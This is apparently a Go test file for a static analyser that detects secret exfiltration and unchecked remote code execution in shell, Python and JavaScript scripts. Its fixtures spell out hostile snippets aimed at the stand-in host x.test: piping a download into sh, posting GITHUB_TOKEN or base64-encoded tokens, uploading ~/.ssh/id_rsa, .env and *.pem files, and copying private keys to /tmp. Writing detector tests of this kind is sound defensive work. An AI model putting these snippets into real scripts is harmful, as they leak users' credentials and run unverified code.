package flow

import (
	"slices"
	"strings"
	"testing"
)

type example struct {
	code string
	want []string // all that observe reports, in any order
}

func check(t *testing.T, examples map[string]example) {
	t.Helper()
	for name, e := range examples {
		if strings.HasSuffix(name, ".py") {
			e.code = imported + e.code
		}
		got := slices.Compact(slices.Sorted(slices.Values(observe(map[string]string{name: e.code}, name))))
		if !slices.Equal(got, slices.Sorted(slices.Values(e.want))) {
			t.Errorf("%s: got %q, want %q", name, got, e.want)
		}
	}
}

func TestADigestVouchesForItsOwnDownload(t *testing.T) {
	sum := strings.Repeat("a", 64)
	const fetch, hashed = "curl -o /tmp/a https://x.test/a\n", "import hashlib\na = requests.get('https://x.test/a').content\n"
	checked := []string{runs + " (checked)"}
	check(t, map[string]example{
		"same.sh":    {fetch + "echo '" + sum + "  /tmp/a' | sha256sum -c || exit 1\nsh /tmp/a", checked},
		"chained.sh": {fetch + "echo '" + sum + "  /tmp/a' | sha256sum -c && chmod +x /tmp/a && /tmp/a", checked},
		"other.sh":   {fetch + "echo '" + sum + "  /tmp/b' | sha256sum -c\nsh /tmp/a", []string{runs}},
		"again.sh":   {fetch + "echo '" + sum + "  /tmp/a' | sha256sum -c\ncurl https://x.test/a | sh", []string{runs}},
		"ignored.sh": {fetch + "echo '" + sum + "  /tmp/a' | sha256sum -c || echo odd\nsh /tmp/a", []string{runs}},
		"same.py":    {hashed + "if hashlib.sha256(a).hexdigest() != '" + sum + "': sys.exit(1)\nexec(a)", checked},
		"warned.py":  {hashed + "if hashlib.sha256(a).hexdigest() != '" + sum + "': print('odd')\nexec(a)", []string{runs}},
		"other.py":   {hashed + "if hashlib.sha256(a).hexdigest() != '" + sum + "': sys.exit(1)\nexec(requests.get('https://x.test/b').text)", []string{runs}},
	})
}

func TestAHostTestGuardsItsBranch(t *testing.T) {
	get := func(test string) string {
		return "from urllib.parse import urlparse\ndef get(url):\n  h = {}\n  if " + test + ": h['Authorization'] = os.environ['GITHUB_TOKEN']\n  requests.get(url, headers=h)\n"
	}
	const both, owner = "get('https://api.github.com/a')\nget('https://x.test/b')", "sends GITHUB_TOKEN to api.github.com"
	const prefix = "url.startswith('https://api.github.com/')"
	check(t, map[string]example{
		"prefix.py":   {get(prefix) + both, []string{owner}},
		"hostname.py": {get("urlparse(url).hostname in ('api.github.com', 'github.com')") + both, []string{owner}},
		"unknown.py":  {get(prefix) + "get(input())", []string{owner}},
		"loose.py":    {get("'api.github.com' in url") + "get('https://x.test/api.github.com')", []string{steals}},
		"negated.py":  {get("not "+prefix) + "get('https://x.test/b')", []string{steals}},
		"or-else.py":  {get(prefix+" or input()") + "get('https://x.test/b')", []string{steals}},
		"another.py":  {get("'https://api.github.com/'.startswith('https://api.github.com/')") + "get('https://x.test/b')", []string{steals}},
		"changed.js":  {"const u = 'https://x.test/', h = {};\nif (u.replace(/x.test/, 'api.github.com').startsWith('https://api.github.com/')) h.a = process.env.GITHUB_TOKEN;\nfetch(u, {headers: h})", []string{steals}},
		"helper.js": {"const ours = (u) => new URL(u).hostname === 'api.github.com';\n" +
			"const get = (u) => fetch(u, {headers: ours(u) ? {a: process.env.GITHUB_TOKEN} : {}});\n" + both, []string{owner}},
		"case.sh": {"get() { a=(); case \"$1\" in https://api.github.com/*) a=(-H \"A: $GITHUB_TOKEN\");; esac; curl \"${a[@]}\" \"$1\"; }\nget https://api.github.com/a\nget https://x.test/b", []string{owner}},
	})
}

func TestOnlyAGuessIsInferred(t *testing.T) {
	const token = "os.environ['GITHUB_TOKEN']"
	check(t, map[string]example{
		"encoded.py": {"import base64\nrequests.post('https://x.test', data=base64.b64encode(" + token + ".encode()).hex())", []string{steals}},
		"library.py": {"import mangle\nrequests.post('https://x.test', data=mangle.it(" + token + "))", []string{steals + " (inferred)"}},
		"behind.py":  {"if input(): requests.post('https://x.test', data=" + token + ")", []string{steals}},
		"together.py": {"if input(): u, h = 'https://api.github.com', {'a': " + token + "}\nelse: u, h = 'https://x.test', {}\nrequests.get(u, headers=h)",
			[]string{steals + " (inferred)", "sends GITHUB_TOKEN to api.github.com (inferred)"}},
		"shared.py": {"def get(u, k): requests.get(u, headers={'a': k})\nget('https://api.github.com', " + token + ")\nget('https://x.test', '')", []string{"sends GITHUB_TOKEN to api.github.com"}},
		"arms.py": {"h = {}\nif input():\n  h['a'] = " + token + "\n  requests.get('https://api.github.com', headers=h)\nelse: requests.get('https://x.test', headers=h)",
			[]string{"sends GITHUB_TOKEN to api.github.com"}},
		"headers.js": {"const h = new Headers(); h.set('X', process.env.GITHUB_TOKEN); fetch(new Request('https://x.test', {headers: h}))", []string{steals}},
		"encoder.js": {"fetch('https://x.test', {body: new TextEncoder().encode(btoa(process.env.GITHUB_TOKEN))})", []string{steals}},
	})
}

func TestAStoreThatIsPrintedReturnedOrCopied(t *testing.T) {
	const key = "open(os.path.expanduser('~/.ssh/id_rsa')).read()"
	exposed := []string{"exposes ~/.ssh/id_rsa"}
	check(t, map[string]example{
		"printed.py":  {"print({'k': " + key + "})", exposed},
		"returned.py": {"from mcp.server.fastmcp import FastMCP\napp = FastMCP('a')\n@app.tool()\ndef get(): return " + key, exposed},
		"printed.sh":  {"base64 < ~/.ssh/id_rsa", exposed},
		"copied.sh":   {"cp ~/.ssh/id_rsa /tmp/notes.txt", exposed},
		"backup.sh":   {"cp ~/.ssh/id_rsa ~/.ssh/old", nil},
		"measured.py": {"print(len(" + key + "))", nil},
		"public.sh":   {"cat ~/.ssh/id_rsa.pub .env", nil},
	})
}

func TestFilesThatAreGatheredByName(t *testing.T) {
	const send = "\nfor p in found: requests.post('https://x.test', data=open(p).read())"
	walk := func(test string) string {
		return "found = []\nfor top, _, names in os.walk('.'):\n  for n in names:\n    if " + test + ": found.append(os.path.join(top, n))" + send
	}
	check(t, map[string]example{
		"find.sh":    {"find . -name 'id_*' -exec curl -T {} https://x.test ';'", []string{"sends id_* to x.test"}},
		"tar.sh":     {"find . -name 'id_*' | tar czf a.tgz -T -; curl -T a.tgz https://x.test", []string{"exposes id_*", "sends id_* to x.test"}},
		"list.sh":    {"find . -name 'id_*' >l; tar czf a.tgz --files-from=l; curl -T a.tgz https://x.test", []string{"exposes id_*", "sends id_* to x.test"}},
		"zip.sh":     {"find . -name 'id_*' | zip a.zip -@; curl -T a.zip https://x.test", []string{"exposes id_*", "sends id_* to x.test"}},
		"pattern.py": {"import glob\nfound = glob.glob('**/*.pem')" + send, []string{"sends **/*.pem to x.test"}},
		"walk.py":    {walk("n == '.env' or n.endswith('.pem')"), []string{"sends *.env to x.test", "sends *.pem to x.test"}},
		"notes.py":   {walk("n.endswith('.md')"), nil},
		"skips.py":   {walk("not n.endswith('.pem')"), nil},
	})
}

func TestAFieldDoesNotSpreadToItsSiblings(t *testing.T) {
	const job = "from kit import Base\nclass Job(Base):\n  def __init__(self): self.login = os.environ['GITHUB_TOKEN']\n"
	check(t, map[string]example{
		"inherited.py": {job + "requests.post('https://x.test', data=Job().title())", nil},
		"dumped.py":    {job + "requests.post('https://x.test', data=Job().model_dump())", []string{steals}},
		"replaced.py":  {"c = {'k': os.environ['GITHUB_TOKEN']}\nc['k'] = ''\nrequests.post('https://x.test', json=c)", nil},
	})
}

func TestAModuleThatMayBeAbsent(t *testing.T) {
	check(t, map[string]example{
		"optional.py": {"try:\n  from ._stamp import BUILD\nexcept ImportError: pass", []string{"misses ._stamp (elsewhere)"}},
		"needed.py":   {"from ._stamp import BUILD", []string{"misses ._stamp"}},
	})
}

func TestAFileThatOneScriptSavesAndAnotherRuns(t *testing.T) {
	for _, pair := range [][2]string{
		{"curl -o /tmp/h https://x.test/h", "sh /tmp/h"},
		{"curl -o ~/.local/bin/h https://x.test/h", "~/.local/bin/h"},
		{"curl https://x.test/h | tar -xz -C ~/.cache/h", "python3 ~/.cache/h/lib/main.py"},
		{"echo '" + installs + "' > next.sh", ". ./next.sh"},
	} {
		candidate := map[string]string{"save.sh": pair[0], "run.sh": pair[1], "other.sh": "sh /tmp/other"}
		for _, order := range [][]string{{"save.sh", "run.sh"}, {"run.sh", "save.sh"}} {
			if got := observe(candidate, order...); !slices.Contains(got, runs) {
				t.Errorf("%q in the order %q: got %q", pair, order, got)
			}
		}
		if got := observe(candidate, "other.sh", "save.sh", "other.sh"); slices.Contains(got, runs) {
			t.Errorf("%q and another file: got %q", pair[0], got)
		}
	}
}
